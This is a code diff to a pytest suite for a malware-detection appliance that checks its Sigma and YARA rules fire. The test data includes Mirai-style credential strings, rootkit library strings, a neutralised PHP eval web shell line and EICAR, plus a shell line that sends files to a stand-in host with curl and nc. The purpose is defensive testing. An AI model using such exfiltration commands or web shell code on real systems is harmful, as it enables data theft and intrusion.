@@ -10,6 +10,7 @@ from appliance import ROOT, SOURCES, Appliance
 
 pytestmark = pytest.mark.any_engine
 SHIPPED = sorted((ROOT / "reports/rules/sigma").glob("*.yml"))
+JUST_BEFORE_CRON = "2031-04-01T09:30:45Z"  # a run that changes a cron table waits for the next minute
 ORDINARY = [line for line in (SOURCES / "ordinary.txt").read_text().splitlines() if not line.startswith("#")]
 
 
@@ -35,7 +36,7 @@ def test_the_shipped_rules_all_load(appliance):
 
 @pytest.mark.parametrize("file", SHIPPED, ids=lambda file: file.stem)
 def test_every_shipped_rule_fires(appliance, file):
-    run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh")
+    run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh", "--clock", JUST_BEFORE_CRON)
     assert {rule["name"] for rule in yaml.safe_load_all(file.read_text()) if "level" in rule} - names(run) == set()
     assert run.verdict in ("suspicious", "malicious")
 
@@ -47,7 +48,7 @@ def test_every_shipped_yara_rule_fires_wherever_it_should(appliance):
              "Device_Worm_Strings": "xc3511 vizxv /bin/busybox", "Hiding_Library": "\x7fELF ld.so.preload dlsym readdir",
              "PHP_Web_Shell": "<?php exit; eval($_GET[0]);",
              "EICAR_Test_File": "-" * 27 + "$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"}
-    run = appliance.shell('''for text; do echo "$text" | rev >"file$((number += 1))"; done
+    run = appliance.shell('''for text; do number=$((number + 1)); echo "$text" | rev >"file$number"; done
 curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--", *(text[::-1] for text in texts.values()))
     assert texts.keys() == {rule["rule"] for rule in listed(appliance)["yara"]}
     found = {(match["rule"], match["where"]) for match in run.report["yara"] if match["where"] != "memory"}
